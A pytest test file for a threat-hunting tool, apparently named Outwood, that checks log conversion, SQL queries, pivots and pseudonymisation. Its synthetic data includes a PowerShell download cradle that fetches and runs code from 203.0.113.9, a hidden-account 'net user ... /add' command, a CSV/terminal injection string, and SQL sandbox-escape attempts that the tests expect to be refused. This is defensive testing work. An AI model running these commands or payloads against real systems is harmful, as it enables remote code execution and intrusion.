"""Converted logs, SQL over them, and `show` without a hunt."""

import csv
import io
import json
import re
import shutil
import stat
import subprocess
import sys

import polars as pl
import pytest
from conftest import ROOT
from small_network import CONTROLLER, Network
from tenants import Tenant, settings_file
from test_news import watch
from typer.testing import CliRunner

import outwood
from outwood import InputError, hunt
from outwood.cli.main import app
from outwood.common.units import HOUR
from outwood.demo.fleet import CMD, POWERSHELL, SYSTEM32, WORD, Fleet, encoded
from outwood.demo.traffic import START
from outwood.review.pivot.index import Pivot
from outwood.review.pivot.timeline import timeline
from outwood.settings import command_settings

PASSWORD, SHA256, JA3 = "Tr0ub4dor!x", "cd" * 32, "e7" * 16
HOSTILE = '=cmd|"\x1b[2J\u202e,x'
CRADLE = "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.9/a')"
NAMES = r"(?i)10\.0\.\d|203\.0\.1|198\.51|tunnel|rare\.example|alice|mallory|\bpc\d|\bu\d+\b|curl|winword"
PAGE = re.findall(r"-- (.*)\n([^;]*;)", (ROOT / "docs/asking.md").read_text())


def write_json(path, rows):
    path.write_text("".join(json.dumps(row) + "\n" for row in rows))


def seen(number, source, destination, port, **fields):
    ends = {"id.orig_h": source, "id.orig_p": 40_000 + number, "id.resp_h": destination, "id.resp_p": port}
    return {"ts": START + 13 * HOUR + number, "uid": f"Cseen{number}", **ends, **fields}


def write_logs(folder):
    network = Network(seed=2)
    network.beacon("10.0.0.5", period=900)
    network.upload("10.0.0.8")
    network.sweep("10.0.0.6", "10.0.7", 445)
    network.connections().write_ndjson(folder / "conn.json")
    network.connections().head(40).write_ndjson(folder / "conn.overlap.json")
    others = [seen(1, "10.0.0.9", CONTROLLER, 443, duration=4e4), seen(2, "10.0.0.3", "198.51.100.3", 443)]
    write_json(folder / "conn.more.json", [each | {"proto": "tcp"} for each in others])
    write_json(folder / "open_conn.json", [seen(2, "10.0.0.3", "198.51.100.3", 443, proto="tcp", duration=1.0)])
    agents = ["Firefox"] * 3 + ["curl/7.1", HOSTILE, HOSTILE]
    requests = [seen(10 + n, f"10.0.0.{n + 1}", "198.51.100.1", 80, user_agent=each) for n, each in enumerate(agents)]
    write_json(folder / "http.json", [each | {"method": "GET", "host": "a.example", "uri": "/"} for each in requests])
    lookups = [seen(20 + n, "10.0.0.4", "10.0.0.2", 53, query=f"x{n}.tunnel.example") for n in range(5)]
    write_json(
        folder / "dns.json", [*lookups, seen(26, "10.0.0.4", "10.0.0.2", 53, query="a.example", answers=["192.0.2.77"])]
    )
    shakes = [
        seen(30 + n, f"10.0.0.{n + 1}", "198.51.100.1", 443, server_name="a.example", ja3="0f" * 16) for n in range(2)
    ]
    write_json(
        folder / "ssl.json", [*shakes, seen(2, "10.0.0.3", "198.51.100.3", 443, server_name="rare.example", ja3=JA3)]
    )
    write_json(folder / "files.json", [seen(2, "10.0.0.3", "198.51.100.3", 443, seen_bytes=9, sha256=SHA256)])
    leases = [{"ts": START, "assigned_addr": "10.0.0.5", "host_name": "alice-laptop", "lease_time": 3600}]
    write_json(folder / "dhcp.json", leases)
    (folder / "logon.csv").write_text("id,date,user,pc,activity\na,2025-03-10 09:00:00,mallory,PC9,Logon\n")
    fleet = Fleet(["pc1", "pc2"])
    for machine in ("pc1", "pc2"):
        fleet.running(machine, CMD).start(SYSTEM32 + "net.exe", f"user helper {PASSWORD} /add")
    fleet.running("pc1", WORD).start(POWERSHELL, f"-w hidden -enc {encoded(CRADLE)}")
    fleet.write(folder / "sysmon.json")
    tenant = Tenant(folder, days=0)
    for number in range(6):
        tenant.log_on(f"u{number}", 0, source="198.51.100.66", success="false")
    tenant.log_on("u1", 0, success="false")
    tenant.write()


@pytest.fixture(scope="module")
def place(tmp_path_factory):
    """With `logs`, the `settings` that they need, and their conversion in `events`."""
    place = tmp_path_factory.mktemp("asking")
    (place / "logs").mkdir()
    write_logs(place / "logs")
    settings_file(place / "settings", timezone="Asia/Tokyo", verdicts="verdicts")
    assert "Wrote" in run(place, "convert", place / "logs", "-o", place / "events")
    return place


@pytest.fixture(scope="module")
def settings(place):
    return command_settings(place / "settings")


@pytest.fixture(scope="module")
def original(place, settings):
    return hunt(place / "logs", top=0, config=settings, _every_event=True)


@pytest.fixture(scope="module")
def pivot(original):
    return Pivot(original)


def run(place, *words):
    result = CliRunner().invoke(app, [*map(str, words), "--config", str(place / "settings")], catch_exceptions=False)
    assert result.exit_code == 0, result.output
    return result.stdout


def ask(place, sql, *words, logs="events"):
    return json.loads(run(place, "query", sql, place / logs, "--format", "json", *words))


def test_a_hunt_of_converted_logs_finds_the_same(place, settings, original):
    converted = hunt(place / "events", top=0, config=settings)
    assert (converted.findings, converted.stories, converted.summary) == (
        original.findings,
        original.stories,
        original.summary,
    )
    assert original.summary.duplicates == 40
    assert any(each.names.get("10.0.0.5") == "alice-laptop" for each in converted.findings)


@pytest.mark.slow
def test_two_days_converted_apart_join_each_other_and_ordinary_logs(tmp_path):
    network = Network(seed=3, days=2)
    network.beacon("10.0.0.5", period=1800)
    rows = network.connections().sort("ts")
    for name, part in (("one", rows[:40]), ("two", rows[30:70]), ("three", rows[65:])):
        (tmp_path / name).mkdir()
        part.write_ndjson(tmp_path / name / "conn.json")
    for name in ("one", "two"):
        assert CliRunner().invoke(app, ["convert", str(tmp_path / name), "-o", str(tmp_path / f"{name}.events")]).stdout
    mixed = [tmp_path / name for name in ("one.events", "two.events", "three")]
    result = hunt(mixed)
    assert result.findings == hunt(rows).findings != []
    assert (result.summary.duplicates, len(outwood.events(mixed[:2])["flow"])) == (15, 70)


@pytest.mark.slow
def test_indicators_meet_converted_logs_as_they_meet_the_logs(place, settings, tmp_path):
    (intel := tmp_path / "intel.txt").write_text(f"{SHA256}\n192.0.2.77\n198.51.100.66\n203.0.113.9\n")
    found = [hunt(place / name, top=0, config=settings, intel=intel, keep_records=False) for name in ("logs", "events")]
    assert found[0].findings == found[1].findings
    assert all(each in json.dumps([f.to_dict() for f in found[1].findings]) for each in (SHA256[:12], "192.0.2.77"))


def test_the_folder_is_private_and_holds_no_password(place):
    for path in (place / "events", *(place / "events").rglob("*")):
        assert stat.S_IMODE(path.stat().st_mode) == (0o700 if path.is_dir() else 0o600)
        if path.suffix == ".parquet":
            assert PASSWORD not in pl.read_parquet(path).write_ndjson()
    assert ask(place, "SELECT count(*) AS n FROM process WHERE contains(command, 'helper *** /add')") == [{"n": 2}]


def test_convert_leaves_alone_what_is_not_its_own(place, tmp_path):
    events = shutil.copytree(place / "events", tmp_path / "events")
    (notes := events / "notes.txt").write_text("mine")
    (tmp_path / "empty").mkdir()
    before = sorted(tmp_path.rglob("*"))
    for logs, output, message in (
        (place / "logs", events, "left as it is"), (place / "logs", notes, "left as it is"),
        (tmp_path, tmp_path / "new", "read twice"), (tmp_path / "empty", tmp_path / "new", "no records"),
    ):  # fmt: skip
        with pytest.raises(InputError, match=message):
            run(place, "convert", logs, "-o", output)
    assert sorted(tmp_path.rglob("*")) == before


def test_a_newer_or_partial_folder_is_refused(place, settings, tmp_path):
    events = shutil.copytree(place / "events", tmp_path / "events")
    with pytest.raises(InputError, match="give their whole folder"):
        hunt(events / "flow")
    next((events / "dns").iterdir()).write_bytes(b"PAR1")
    with pytest.raises(InputError, match=r"incomplete, because .*dns-00000"):
        run(place, "query", "SELECT 1", events)
    manifest = events / "outwood-events.json"
    manifest.write_text(json.dumps(json.loads(manifest.read_text()) | {"version": 2}))
    for command in (["hunt"], ["query", "SELECT 1"], ["show", "10.0.0.5"], ["convert", "-o", tmp_path / "again"]):
        with pytest.raises(InputError, match="from a newer Outwood"):
            run(place, *command, events)


@pytest.mark.slow
def test_the_first_format_still_opens_in_a_hunt_a_watch_and_a_query(place, tmp_path):
    shutil.unpack_archive(ROOT / "tests/saved/events-1.zip", tmp_path / "events")
    kinds = {"beacon", "large-upload", "port-scan", "web-shell", "mail-rule", "logging-change"}
    assert {each.kind for each in hunt(tmp_path / "events").findings} == kinds
    assert {each["kind"] for each in watch(tmp_path / "events")} == kinds
    sql = "SELECT count(*) AS n, min(ts) AS first FROM web WHERE uri = '/files/x.php'"
    assert ask(place, sql, logs=tmp_path / "events") == [{"n": 30, "first": "2025-03-10T09:00:00Z"}]


ANSWERS = [
    {"user_agent": "curl/7.1", "hosts": 1},
    {"source": "10.0.0.8"},
    {"source": "10.0.0.9", "hours": 11.1},
    {"domain": "tunnel.example", "names": 5},
    {"client": JA3, "servers": ["rare.example"]},
    {"source": "198.51.100.66", "accounts": 6},
    {"source": "10.0.0.6", "ports": [445]},
    {"parent": "winword.exe", "child": "powershell.exe", "machines": 1},
    {"machine": "pc1", "decoded": CRADLE},
    {"source": "10.0.0.9", "destination": CONTROLLER, "connections": 1},
]


@pytest.mark.parametrize(("query", "answer"), list(zip(PAGE, ANSWERS, strict=True)), ids=[title for title, _ in PAGE])
def test_each_query_in_the_manual_puts_the_right_answer_first(place, query, answer):
    assert answer.items() <= ask(place, "-- {}\n{}".format(*query))[0].items()


def test_a_leading_comment_is_sql_and_an_unknown_option_is_not(place):
    assert ask(place, "--n=1, in any logs\nSELECT 1 AS n") == [{"n": 1}]
    done = CliRunner().invoke(app, ["query", "--rarest", "SELECT 1", str(place / "events")])
    assert done.exit_code == 2 and "No such option: --rarest" in done.output


def test_tables_are_there_with_no_logs_and_are_those_of_a_notebook(place, original):
    fields = json.loads(run(place, "query", "--format", "json"))
    frames = outwood.events(place / "events") | {"findings": original.to_frame()}
    assert {(each["table"], each["field"]) for each in fields} == {(k, c) for k, v in frames.items() for c in v.columns}
    assert {"flow", "dns", "web", "tls", "logon", "action", "process", "alert"} <= frames.keys()
    assert (frames["flow"].schema["ts"], frames["flow"].schema["source"]) == (pl.Datetime("us", "UTC"), pl.String)
    assert frames["findings"]["id"].to_list() == [each["id"] for each in ask(place, "SELECT id FROM findings")]
    assert ask(place, "SELECT ts FROM session", logs="logs") == [{"ts": "2025-03-10T00:00:00Z"}]


def test_an_attackers_text_stays_text(place):
    sql = "SELECT user_agent, -1 AS n FROM web WHERE source = '10.0.0.6'"
    table, sheet, plain = (run(place, "query", sql, place / "events", "--format", f) for f in ("table", "csv", "json"))
    assert '=cmd|"\\x1b[2J\\u202e,x' in table
    assert list(csv.reader(io.StringIO(sheet))) == [["user_agent", "n"], ["'=cmd|\"\ufffd[2J\ufffd,x", "-1"]]
    assert plain.isascii() and json.loads(plain) == [{"user_agent": HOSTILE, "n": -1}]


@pytest.mark.parametrize(
    ("sql", "message"),
    [
        ("SELEC 1", "syntax error"),
        ("SELECT sorce FROM flow", '"source"'),
        ("SELECT 1; SELECT 2", "one SELECT"),
        ("SELECT * FROM '{logs}/logon.csv'", "no file but the events"),
        ("SELECT * FROM read_text('{logs}/logon.csv')", "cannot call read_text"),
        ("COPY flow TO '{part}'", "one SELECT"),
        ("WITH x AS (COPY (SELECT 1) TO '{part}' (USE_TMP_FILE false)) FROM x", "one SELECT"),
        ("FROM query('WITH x AS (COPY (SELECT 1) TO ''{part}'' (USE_TMP_FILE false)) FROM x')", "cannot call query"),
        ("SELECT source::INET FROM flow", "loads no extension"),
    ],
)
def test_a_wrong_query_is_refused_and_changes_nothing(place, sql, message):
    part = next((place / "events/flow").iterdir())
    before = part.read_bytes()
    with pytest.raises(InputError, match=message):
        ask(place, sql.format(logs=place / "logs", part=part))
    assert part.read_bytes() == before


@pytest.mark.slow
def test_under_a_mask_no_table_and_no_error_holds_a_name(place):
    tables = {each["table"] for each in json.loads(run(place, "query", place / "events", "--format", "json"))}
    everything = " UNION ALL ".join(f'SELECT to_json(t) AS row FROM "{each}" AS t' for each in tables)
    plain, masked = (ask(place, everything, *words) for words in ([], ["--pseudonymize"]))
    assert len(plain) == len(masked) and re.search(NAMES, json.dumps(plain))
    assert not re.findall(NAMES, json.dumps(masked))
    with pytest.raises(InputError, match=r"host-\w{10}"):
        ask(place, "SELECT source::INT FROM flow", "--pseudonymize")
    with pytest.raises(InputError, match="no file but the events"):
        ask(place, f"SELECT * FROM '{next((place / 'events/flow').iterdir())}'", "--pseudonymize")


@pytest.mark.parametrize(
    "what",
    [
        SHA256.upper(),
        JA3,
        "CURL/7",
        "-w hidden",
        "192.0.2.77",
        "alice-laptop",
        "10.0.0[.]5",
        "10.0.7.0/24",
        "u1@corp.example",
        "pc1",
        "mallory",
        "tunnel.example",
    ],
)
def test_show_says_the_same_of_converted_logs_as_of_a_hunt(place, pivot, what):
    result = CliRunner().invoke(
        app, ["show", "--format", "json", "--config", str(place / "settings"), "--", what, str(place / "events")]
    )
    assert "hunted again" not in result.stderr
    said = json.loads(result.stdout)
    assert said["records"] and said == json.loads(json.dumps(pivot.profile(what).to_dict()))


def test_a_timeline_needs_only_a_time_of_day(place, pivot):
    said = json.loads(
        run(place, "show", place / "events", "--around", "1:00 pm", "--window", "30s", "--format", "json")
    )
    assert said == json.loads(json.dumps(timeline(pivot, "2025-03-10 13:00", window="30s").to_dict()))
    assert {"flow", "dns", "web", "tls", "file_hash"} <= said["records"].keys()
    assert re.search(
        r"13:00:02 +tls +10.0.0.3 -> 198.51.100.3 +rare.example",
        run(place, "show", "10.0.0.3", place / "events", "--around", "13:00"),
    )


@pytest.mark.slow
def test_saved_findings_can_be_marked_and_then_no_longer_hold(place, tmp_path):
    (tmp_path / "settings").write_text((place / "settings").read_text())
    [beacon] = re.findall(r"^\w+ +(\w{12}) ", run(tmp_path, "show", "10.0.0.5", place / "events"), re.MULTILINE)
    severity = f"SELECT score FROM findings WHERE id = '{beacon}'"
    before = ask(tmp_path, severity, logs=place / "events")
    run(tmp_path, "mark", beacon, "benign", "--why", "ours")
    assert before != ask(tmp_path, severity, logs=place / "events")


@pytest.mark.slow
def test_questions_on_converted_logs_load_nothing_of_a_hunt(place):
    code = """
import sys
from outwood.cli.main import app
for words, unneeded in ((["query", "SELECT * FROM findings"], "polars"), (["show", "curl"], "outwood.engines")):
    app([*words, *sys.argv[1:]], standalone_mode=False)
    assert not {unneeded, "numba", "pyarrow", "pandas"} & sys.modules.keys(), words
"""
    words = [sys.executable, "-c", code, place / "events", "--config", place / "settings"]
    done = subprocess.run(words, capture_output=True, text=True)
    assert (done.returncode, "curl/7.1" in done.stdout) == (0, True), done.stderr
